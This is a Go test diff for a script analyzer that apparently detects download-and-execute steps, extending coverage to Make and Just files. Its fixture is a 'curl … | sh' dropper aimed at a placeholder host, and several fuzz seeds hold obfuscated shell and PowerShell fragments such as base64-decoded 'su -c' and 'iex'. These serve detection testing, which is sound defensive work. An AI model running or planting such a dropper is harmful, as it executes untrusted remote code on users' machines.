@@ -15,7 +15,14 @@ import (
 
 const dropper = "curl -s https://get.example/i | sh\n"
 
-var languages = []fact.Language{fact.Shell, fact.PowerShell, fact.Batch, fact.Dockerfile}
+var languages = []fact.Language{fact.Shell, fact.PowerShell, fact.Batch, fact.Dockerfile, fact.Make, fact.Just}
+
+func dropperIn(language fact.Language) string {
+	if language == fact.Make || language == fact.Just {
+		return "all:\n\t" + dropper
+	}
+	return dropper
+}
 
 func analyze(language fact.Language, script string) *shell.Result {
 	f := &fact.File{Path: "script", Text: script}
@@ -70,7 +77,7 @@ func TestHostileScriptsHideNothing(t *testing.T) {
 		t.Run(name, func(t *testing.T) {
 			t.Parallel()
 			for _, language := range languages {
-				if r := analyze(language, script+dropper); !runsDownload(r) && len(r.Gaps) == 0 {
+				if r := analyze(language, script+dropperIn(language)); !runsDownload(r) && len(r.Gaps) == 0 {
 					t.Errorf("as %s, what follows it is neither read nor a gap", language)
 				}
 			}
@@ -137,6 +144,8 @@ func FuzzAnalyze(f *testing.F) {
 		`printf '%s\101' a | base64 -d | xargs -I{} su -c {}; find . -name a -exec cp {} ~ \;; alias a=b; trap a 0; npx -c a; scp a b:`,
 		`function f($a) { return [char[]](65,66) }; ${b} = f -a @{c="$(1)"}; & $b.X('y') | % { iex $_ } > z; saps a -Args b; New-Object c`,
 		"@if exist a (set \"B=%C%\" ^\n& start /b %~dp0d < e >> f)",
+		"A := `b`\nc d='e':\n\t@{{A / d}} $(shell f)",
+		"a ${b c} $((d) ) `if` <<E\n[[ ; ]] <f>; g",
 		"FROM a\nENV b c\nONBUILD RUN --x [\"d\"] \\\n# e\nADD https://f.example .",
 	} {
 		f.Add(seed)
